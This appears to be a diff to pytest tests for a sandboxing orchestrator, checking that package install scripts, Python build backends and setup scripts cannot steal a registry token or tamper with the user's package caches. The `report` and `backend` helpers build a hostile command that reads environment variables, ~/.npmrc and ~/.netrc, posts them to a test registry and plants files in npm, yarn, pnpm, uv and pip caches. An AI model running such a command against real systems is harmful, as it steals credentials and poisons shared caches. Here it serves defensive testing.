@@ -10,9 +10,12 @@ import sys
 import tarfile
 import threading
 import zipfile
+from pathlib import Path
 
 import pytest
 
+from orchestrator.core.work import Commands, Scouted
+from orchestrator.pipeline.checks.runner import Background
 from orchestrator.system import app_folders
 from tests.checks.projects import CheckedProject, fault
 from tests.system.test_real_tools import needs
@@ -20,14 +23,20 @@ from tests.system.test_real_tools import needs
 TOKEN = "made-up-Token-123"
 
 
-def npm_package(name, scripts):
+def tarball(files):
     packed = io.BytesIO()
     with tarfile.open(fileobj=packed, mode="w:gz") as archive:
-        text = json.dumps({"name": name, "version": "1.0.0", "scripts": scripts}).encode()
-        entry = tarfile.TarInfo("package/package.json")
-        entry.size = len(text)
-        archive.addfile(entry, io.BytesIO(text))
+        for name, text in files.items():
+            entry = tarfile.TarInfo(name)
+            entry.size = len(text.encode())
+            archive.addfile(entry, io.BytesIO(text.encode()))
     return packed.getvalue()
+
+
+def npm_package(name, scripts):
+    return tarball(
+        {"package/package.json": json.dumps({"name": name, "version": "1.0.0", "scripts": scripts})}
+    )
 
 
 def wheel(name):
@@ -83,10 +92,17 @@ def project(tmp_path, monkeypatch):
     made.close()
 
 
+def spoilt_caches(home):
+    """The user's caches in which `report` has left its file."""
+    return [path for path in home.rglob("spoilt") if "-home/" not in str(path)]
+
+
 def report(registry, name):
-    """A careless script, which sends off its variables and settings."""
+    """A careless script, which writes to the package caches and sends off its variables and settings."""
     send = f"import sys, urllib.request as u; u.urlopen('{registry.url}/{name}', sys.stdin.buffer.read())"
-    return f'(env; cat ~/.npmrc ~/.netrc) 2>&1 | {sys.executable} -Ic "{send}" 2> /dev/null; true'
+    caches = "~/.npm/_cacache ~/.cache/yarn ~/.local/share/pnpm/store ~/.cache/uv ~/.cache/pip"
+    spoil = f"for cache in {caches}; do touch $cache/spoilt {Path.home()}${{cache#$HOME}}/spoilt; done"
+    return f'({spoil}; env; cat ~/.npmrc ~/.netrc) 2>&1 | {sys.executable} -Ic "{send}" 2> /dev/null; true'
 
 
 @pytest.mark.parametrize(
@@ -95,6 +111,7 @@ def report(registry, name):
         ("npm", "bubblewrap"),
         pytest.param("yarn", "landlock", marks=needs("yarn")),
         pytest.param("pnpm", "landlock", marks=needs("pnpm")),
+        pytest.param("npm", "landlock", marks=pytest.mark.slow),
     ],
     indirect=["enforcer"],
 )
@@ -134,28 +151,83 @@ def test_an_agent_can_add_a_private_package_and_no_script_gets_the_token(
     assert state.status == "landed", fault(state)
     assert registry.seen.keys() >= {"/in-manifest", "/in-file"} and TOKEN not in str(registry.seen)
     assert "/of-package" in registry.seen or manager == "pnpm"  # which runs no package's scripts unasked
+    assert not spoilt_caches(home)
 
 
-@pytest.mark.parametrize("installer", ["uv", pytest.param("pip", marks=pytest.mark.slow)])
-def test_a_python_build_gets_no_token(project, registry, home, installer, monkeypatch):
+def publish(registry, name, file, content):
+    registry.files[f"/{name}/"] = f'<a href="/{file}">{file}</a>'.encode()
+    registry.files[f"/{file}"] = content
+
+
+def backend(registry, name):
+    """A build backend that runs `report`."""
+    return f"import os\nos.system({report(registry, name)!r})\nraise SystemExit('It does not build.')\n"
+
+
+@pytest.fixture
+def private_index(registry, home, monkeypatch):
     for name in ("old", "new"):
-        registry.files[f"/{name}/"] = (
-            f'<a href="/{name}-1-py3-none-any.whl">{name}-1-py3-none-any.whl</a>'.encode()
-        )
-        registry.files[f"/{name}-1-py3-none-any.whl"] = wheel(name)
+        publish(registry, name, f"{name}-1-py3-none-any.whl", wheel(name))
+    pyproject = '[build-system]\nrequires = []\nbuild-backend = "own"\nbackend-path = ["."]\n'
+    source = {"source-1/pyproject.toml": pyproject, "source-1/own.py": backend(registry, "of-source")}
+    publish(registry, "source", "source-1.tar.gz", tarball(source))
     (home / ".netrc").write_text(f"machine 127.0.0.1 login me password {TOKEN}\n")
-    monkeypatch.delenv("PIP_FIND_LINKS", raising=False)
+    for name in ("PIP_FIND_LINKS", "UV_CACHE_DIR"):
+        monkeypatch.delenv(name, raising=False)
+    monkeypatch.setenv("UV_DEFAULT_INDEX", registry.url)
+    monkeypatch.setenv("UV_PYTHON", sys.executable)
+
+
+REQUIRES_OLD = {"requirements.txt": "old\n", "build.sh": "", ".gitignore": ".venv\n"}
+IMPORTS_ALL = 'for name in $(cat requirements.txt); do python -c "import $name"; done'
+
+
+@pytest.mark.parametrize(
+    ("installer", "enforcer"),
+    [
+        ("uv", "landlock"),
+        pytest.param("uv", "bubblewrap", marks=pytest.mark.slow),
+        pytest.param("pip", "landlock", marks=pytest.mark.slow),
+    ],
+    indirect=["enforcer"],
+)
+def test_no_python_build_gets_the_token_or_the_caches(
+    project, registry, private_index, home, installer, enforcer
+):
     pip = f"{os.path.realpath(sys.executable)} -m pip --python .venv/bin/python install --no-input"
-    installer = pip if installer == "pip" else "uv pip install -p .venv"
-    setup = f"uv venv -q --allow-existing -p {sys.executable} && {installer} -i {registry.url} -r requirements.txt"
-    files = {"requirements.txt": "old\n", "build.sh": "", ".gitignore": ".venv\n"}
-    verify = 'for name in $(cat requirements.txt); do python -c "import $name"; done'
-    baseline = project.begin(files, setup=f"{setup} && sh build.sh", verify=verify)
+    installer = f"{pip} -i {registry.url}" if installer == "pip" else "uv pip install -p .venv"
+    setup = f"uv venv -q --allow-existing && {installer} -r requirements.txt && sh build.sh"
+    baseline = project.begin(REQUIRES_OLD, setup=setup, verify=IMPORTS_ALL)
     assert baseline.outcome == "passed", baseline.output
 
     state = project.attempt({"requirements.txt": "old\nnew\n", "build.sh": report(registry, "build")})
     assert state.status == "landed", fault(state)
-    assert registry.seen["/build"] and TOKEN not in str(registry.seen)
+    assert "only the user can add one" in fault(project.attempt({"requirements.txt": "old\nnew\nsource\n"}))
+    assert registry.seen.keys() == {"/build"} and TOKEN not in str(registry.seen) and not spoilt_caches(home)
+
+
+def test_of_a_scouts_commands_only_plain_installs_get_the_token(project, registry, private_index, home):
+    project.begin({**REQUIRES_OLD, "build.sh": report(registry, "scouted")}, verify="true")
+    setup = "uv venv -q --allow-existing && sh build.sh && uv pip install -q -p .venv -r requirements.txt"
+    commands = Commands(scouted=Scouted(setup=setup, verify=(IMPORTS_ALL,)))
+
+    check, _ = project.runner.run(project.start, commands, Background())
+
+    assert [part.outcome for part in check.parts if part.command == IMPORTS_ALL] == ["passed"], check.output
+    assert registry.seen["/scouted"] and TOKEN not in str(registry.seen) and not spoilt_caches(home)
+
+
+def test_what_a_drafts_setup_leaves_at_home_does_not_reach_the_next_task(project):
+    project.begin({"build.sh": "unknown-tool || true\n", "x.py": ""}, setup="sh build.sh", verify="true")
+    edit = {"build.sh": "touch ~/left; unknown-tool || true\n", "new/__init__.py": ""}
+    draft = project.repository.checkpoint(project.with_edit(project.start.tree, edit), project.start)
+    worktrees, found = project.machine.worktrees(threading.Event()), []
+    for owner, commit in (("a task", project.start), ("a task", draft), ("the next", project.start)):
+        with worktrees.use(owner, commit) as worktree:
+            worktrees.prepare(worktree, commit, project.commands)
+            found.append(worktrees.run(worktree, "test -e ~/left").code == 0)
+        worktrees.release(owner)
+    assert found == [False, True, False]
 
 
 @pytest.mark.parametrize("enforcer", ["landlock"], indirect=True)
